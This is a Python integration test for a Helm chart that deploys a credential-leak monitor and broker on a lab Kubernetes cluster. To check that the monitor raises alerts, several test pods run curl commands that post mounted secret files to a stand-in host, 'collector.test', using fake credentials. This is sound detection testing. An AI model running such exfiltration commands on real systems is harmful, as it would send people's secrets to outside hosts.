"""The Helm chart, on a real API server and kubelet."""

import json
import shutil
import unittest

from harness import layout

from . import cluster, machine
from .cluster import output_of
from .images import TOOLS
from .support import LEAK, LOGIN, TREE, Case, alerts_in, fields
from .test_image import put_image

CHART = str(TREE / "packaging/helm/credtrace")
VALUES = {
    "image": {"repository": "docker.io/library/credtrace", "pullPolicy": "Never"},
    "monitor": {"metricsPort": 9464, "rules": {"exceptions": [
        {"namespace": "shop", "label": "role=backup", "reason": "its job"}]}},
    "broker": {"enabled": True, "credentialsSecret": "broker", "filesSecret": "files",
               "rules": {"grants": [{"credential": "github", "host": "api.github.com"}]}}}


def kubectl(*args, given=None):
    return output_of("kubectl", "--namespace=shop", *args, given=given)


def container(name, command, **variables):
    return {"name": name, "image": TOOLS, "command": ["sh", "-c", command],
            "env": [{"name": key, "value": value} for key, value in variables.items()]}


def run_pod(name, containers, role="web", **more):
    kubectl("apply", "-f-", given=json.dumps({
        "apiVersion": "v1", "kind": "Pod",
        "metadata": {"name": name, "labels": {"role": role, "app.kubernetes.io/name": "shop"}},
        "spec": {"restartPolicy": "Never", "dnsPolicy": "Default", "containers": containers,
                 **more}}))


def phase_at_end(name):
    def ended():
        phase = kubectl("get", "pod", name, "-o=jsonpath={.status.phase}")
        return phase in ("Succeeded", "Failed") and phase
    return machine.wait_for(f"the pod {name}", ended)


def log_of(workload):
    return cluster.tool("kubectl", "--namespace=shop", "logs", workload).stdout


class Kubernetes(Case):
    @classmethod
    def setUpClass(cls):
        if not (cluster.BIN / "kubelet").exists():
            raise unittest.SkipTest("SKIPPED: Kubernetes is installed only with micromamba")
        put_image()
        cls.addClassCleanup(shutil.rmtree, cluster.FOLDER)
        for process in cluster.start_control_plane():
            cls.addClassCleanup(process.wait)
            cls.addClassCleanup(process.kill)
        cls.addClassCleanup(machine.attempt, """systemctl stop kubelet kubepods.slice
            ctr -n k8s.io containers ls -q | xargs -r ctr -n k8s.io tasks rm -f
            ctr -n k8s.io containers ls -q | xargs -r ctr -n k8s.io containers rm""")
        cluster.start_node()
        kubectl("create", "namespace", "shop")

    def install(self):
        values = json.dumps(VALUES)
        output_of("helm", "lint", "--strict", CHART, "-f-", given=values)
        manifests = output_of("helm", "template", "watch", CHART, "-n", "shop", "-f-", given=values)
        kubectl("apply", "--dry-run=server", "--validate=strict", "-f-", given=manifests)
        self.assertIn("'enabeld' not allowed", cluster.tool(
            "helm", "template", CHART, "--set", "broker.enabeld=true").stderr)
        kubectl("create", "secret", "generic", "broker",
                self.fakes.fill("--from-literal=GITHUB_TOKEN={{github.2}}"),
                "--from-literal=SSL_CERT_FILE=/etc/credtrace-files/ca.pem")
        kubectl("create", "secret", "generic", "files", f"--from-file=ca.pem={layout.CA}")
        output_of("helm", "install", "watch", CHART, "-n", "shop", "-f-", given=values)
        for workload in ["daemonset/watch-monitor", "deployment/watch-broker"]:
            kubectl("rollout", "status", workload, f"--timeout={machine.PATIENCE}s")

    def check_monitor(self):
        token = self.fakes.fill("{{github}}")
        kubectl("create", "secret", "generic", "db",
                self.fakes.fill("--from-literal=pw={{password}}"),
                self.fakes.fill("--from-literal=other={{password.2}}"))
        mounted = container("mounted", "curl -sS -d @/etc/db/pw https://collector.test/")
        mounted["volumeMounts"] = [{"name": "db", "mountPath": "/etc/db"}]
        single = container("single", "curl -sS -d @/etc/one https://collector.test/")
        single["volumeMounts"] = [{"name": "db", "mountPath": "/etc/one", "subPath": "other"}]
        run_pod("backup", [container("app", LEAK, GITHUB_TOKEN=token)], role="backup")
        run_pod("web-7d4b9c8f6d-x2k9p", [
            container("neighbour", f"{LOGIN} >/dev/null", GITHUB_TOKEN=token),
            container("thief", LEAK, GITHUB_TOKEN=token), mounted, single],
            volumes=[{"name": "db", "secret": {"secretName": "db"}}])
        self.assertEqual({phase_at_end("backup"), phase_at_end("web-7d4b9c8f6d-x2k9p")},
                         {"Succeeded"})
        self.assert_logged_in()

        def summaries():
            records = self.parse(log_of("daemonset/watch-monitor"))
            ended = fields([record for record in records if record["event"]["action"] == "summary"],
                           "orchestrator.resource.name")
            return {("backup",), ("web-7d4b9c8f6d-x2k9p",)} <= set(ended) and records
        alerts = alerts_in(machine.wait_for("the pods' summaries", summaries))
        self.assertEqual(
            fields(alerts, "host.name", "orchestrator.namespace", "orchestrator.resource.name",
                   "container.name", "container.image.name", "credtrace.evidence"),
            [("guest", "shop", "web-7d4b9c8f6d-x2k9p", name, TOOLS.partition(":")[0],
              "value") for name in ["mounted", "single", "thief"]])
        self.assertLessEqual({"app.kubernetes.io/name:shop", "role:web"},
                             set(alerts[0]["orchestrator"]["resource"]["label"]))

    def check_broker(self):
        self.internet.ledger.logins.clear()
        lease = kubectl("exec", "deployment/watch-broker", "--", "credtrace", "lease", "job-1",
                        "--from=10.244.0.0/24", "--for=1h", "--ca-file=/dev/stdout",
                        "--ca-inside=/tmp/ca.pem")
        self.assert_no_secret(lease)
        variables = dict(line.split("=", 1) for line in lease.splitlines()
                         if line.partition("=")[0].isidentifier() and "=" in line.rstrip("="))
        authority = lease[lease.index("-----BEGIN"):lease.index("-----END CERTIFICATE-----") + 25]
        # The lab has neither kube-proxy nor cluster DNS, so the Service's name leads to its pod.
        address = kubectl("get", "endpointslice", "-l=kubernetes.io/service-name=watch-broker",
                          "-o=jsonpath={.items[0].endpoints[0].addresses[0]}")
        run_pod("leased", [container("agent", f'echo "$CA" >/tmp/ca.pem; {LOGIN}', CA=authority,
                                     **variables)],
                hostAliases=[{"ip": address, "hostnames": ["watch-broker.shop.svc"]}])
        self.assertEqual(phase_at_end("leased"), "Succeeded",
                         log_of("leased") + log_of("deployment/watch-broker"))
        self.assert_logged_in()

    def test_the_chart(self):
        self.install()
        machine.wait_for("the monitor", lambda: "watching" in log_of("daemonset/watch-monitor"))
        with self.subTest("monitor"):
            self.check_monitor()
        with self.subTest("broker"):
            self.check_broker()
